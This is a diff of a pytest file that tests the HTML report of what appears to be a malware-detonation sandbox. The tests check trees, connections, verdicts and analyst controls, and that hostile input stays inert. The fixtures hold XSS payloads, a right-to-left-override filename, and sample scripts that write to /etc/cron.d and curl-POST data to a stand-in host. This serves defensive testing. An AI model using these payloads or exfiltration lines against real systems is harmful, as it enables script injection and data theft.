@@ -1,62 +1,76 @@
 """report.html, as Chromium shows it."""
 import gzip
-import os
-import subprocess
-from html.parser import HTMLParser
+import re
+from contextlib import closing
 
 import pytest
 
-from appliance import PATIENCE
+from browser import Page, Tab
 
 pytestmark = pytest.mark.any_engine
 
 
-class Page(HTMLParser):
-    """The tags, links and text that the page's script drew."""
-
-    def __init__(self, run, profile):
-        super().__init__()
-        self.tags, self.links, self.texts, self.drawn = set(), set(), [], False
-        quiet = ["--disable-gpu", "--disable-quic", "--no-first-run", "--disable-background-networking",
-                 "--disable-component-update", "--disable-sync", "--host-resolver-rules=MAP * ~NOTFOUND"]
-        command = ["chromium", "--headless", *quiet, *["--no-sandbox"] * (os.geteuid() == 0),
-                   f"--user-data-dir={profile}", "--enable-logging=stderr", "--dump-dom",
-                   (run.folder / "report.html").as_uri()]
-        result = subprocess.run(command, check=True, capture_output=True, text=True, timeout=PATIENCE)
-        assert ":CONSOLE" not in result.stderr
-        self.feed(result.stdout)
-
-    def handle_starttag(self, tag, attributes):
-        self.drawn |= tag == "main"
-        if self.drawn:
-            self.tags.add(tag)
-            self.links |= {value for name, value in attributes if name in ("href", "src")}
-
-    def handle_endtag(self, tag):
-        self.drawn &= tag != "main"
-
-    def handle_data(self, data):
-        if self.drawn:
-            self.texts.append(data)
+def page_of(run, tmp_path):
+    return Page(run.folder / "report.html", tmp_path / "profile")
 
 
 def test_the_page_shows_the_tree_the_files_and_the_connection(dropper_run, tmp_path):
-    page = Page(dropper_run, tmp_path)
-    for text in ["dropper.sh", "clean, 0 of 10", "└─ ", "/bin/sh stage/payload 'two words' -x", "/tmp/stage/part",
+    page = page_of(dropper_run, tmp_path)
+    for text in ["dropper.sh", "suspicious, 5 of 10", "└─ ", "/bin/sh stage/payload 'two words' -x", "/tmp/stage/part",
                  "192.0.2.10", "4444", "no answer", dropper_run.run["image"]["digest"]]:
         assert text in page.texts
 
 
 def test_the_page_shows_members_diffs_actions_and_kept_files(appliance, tmp_path):
     script = appliance.script("echo '<b>' >>/etc/hosts; unshare -n true; tftp").read_bytes()
-    page = Page(appliance.detonate(appliance.file("kit.gz", gzip.compress(script))), tmp_path / "profile")
+    page = page_of(appliance.detonate(appliance.file("kit.gz", gzip.compress(script))), tmp_path)
     assert {"Members", "this one", "+<b>", "unshare net", "tftp", "Files, in dropped/", "ssdeep"} <= set(page.texts)
 
 
-def test_hostile_text_stays_text(appliance, tmp_path):
+def test_hostile_names_arguments_and_bodies_stay_text(appliance, tmp_path):
     attack = "</script><!--<script><img src=x onerror=alert(1)>{{script}}"
-    sample = appliance.script('echo "$1"; : >"<img src=y>"', name="<img src=z>\u202etxt.sh")
-    page = Page(appliance.detonate(sample, "--", attack), tmp_path / "profile")
-    assert not page.tags & {"img", "script"}
-    assert page.links == {"#process-1"}
-    assert {f"{attack}\n", "/tmp/<img src=y>", "<img src=z>\\xe2\\x80\\xaetxt.sh"} <= set(page.texts)
+    sample = appliance.script('echo "$1"; : >"/etc/cron.d/<img src=y>"\n'
+                              'curl -gso /dev/null -A "$1" -d "$1" "http://a.test/<svg/onload=alert(1)>"',
+                              name="<img src=z>\u202etxt.sh")
+    run = appliance.detonate(sample, "--", attack)
+    page = page_of(run, tmp_path)
+    assert not page.tags & {"img", "script", "iframe"}
+    assert all(link.startswith("#") for link in page.links)
+    assert {f"{attack}\n", attack, "/etc/cron.d/<img src=y>", "<img src=z>\\xe2\\x80\\xaetxt.sh",
+            "POST hxxp://a[.]test/<svg/onload=alert(1)>"} <= set(page.texts)
+    assert not re.search("https?://a.test", "".join(page.texts) + (run.folder / "report.html").read_text())
+
+
+def test_an_analyst_can_read_follow_fold_and_filter(miner_run, tmp_path):
+    with closing(Tab(miner_run.folder / "report.html", tmp_path)) as tab:
+        def visible_rows(section):
+            return tab.evaluate(f"[...document.querySelectorAll('#{section} tbody tr')].filter(r => !r.hidden).length")
+
+        def click(selector, text):
+            tab.evaluate(f"[...document.querySelectorAll('{selector}')].find(e => e.textContent === '{text}').click()")
+            return tab.evaluate("document.querySelector('.found')?.textContent")
+
+        first = tab.evaluate("document.querySelector('section').textContent")
+        assert all(text in first for text in ("malicious, 10 of 10", "Talks to a mining pool", "192[.]0[.]2[.]77"))
+        assert tab.evaluate("document.querySelector('section').getBoundingClientRect().bottom") < 720
+        assert "T1496Resource Hijacking" in tab.evaluate("document.querySelector('.matrix').textContent")
+        assert tab.evaluate("document.querySelectorAll('#timeline .mark, #network-graph .edge').length") > 10
+
+        assert "Stratum" in click("a", "Talks to a mining pool")
+        assert "mining.subscribe" in click("#findings a", "tcp to 192.0.2.77 port 3333")
+
+        everything = visible_rows("processes")
+        click("button.fold", "▾")
+        assert visible_rows("processes") == 1
+        click("button.fold", "▸")
+        assert visible_rows("processes") == everything == len(miner_run.processes)
+
+        tab.evaluate("document.querySelector('input').focus()")
+        tab.call("Input.insertText", text="CRON.D write")
+        assert visible_rows("events") == 1
+
+        def background(**emulation):
+            tab.call("Emulation.setEmulatedMedia", **emulation)
+            return tab.evaluate("getComputedStyle(document.querySelector('section')).backgroundColor")
+        dark = [{"name": "prefers-color-scheme", "value": "dark"}]
+        assert background(features=dark) != background(features=dark, media="print") == "rgb(255, 255, 255)"
